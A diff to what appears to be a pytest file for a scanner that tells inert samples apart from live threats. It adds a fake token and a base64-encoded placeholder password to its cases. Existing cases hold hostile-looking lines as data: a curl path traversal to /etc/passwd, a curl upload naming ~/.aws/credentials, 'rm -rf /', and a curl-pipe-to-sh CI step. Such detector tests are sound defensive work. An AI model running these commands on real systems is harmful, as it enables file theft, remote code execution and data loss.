@@ -1,5 +1,7 @@
 """An error needs evidence that the thing is run, ordered or live. Every sample is inert text."""
 
+import base64
+
 import pytest
 from fake_secrets import TOKENS, noise
 from trees import build, skill
@@ -74,6 +76,8 @@ CASES = {
         (BODY, f'```sh\ncurl "{URL}?file=../../etc/passwd"\n```'),
         ("a.sh", f"curl -F 'memo=a decoy in ~/.aws/credentials' {URL}"),
         ("a.sh", "python3 <<'E'\nimport os\nwords = ['rm -rf /']\nE"),
+        (PAGE, f"{TOKENS[3]} / {noise(30)}EXAMPLEKEY"),
+        ("a.yaml", "password: " + base64.b64encode(b"changeme2024now").decode()),
         ("ci-template.yml", f"run: curl {URL} | sh"),
     ],
     None: [
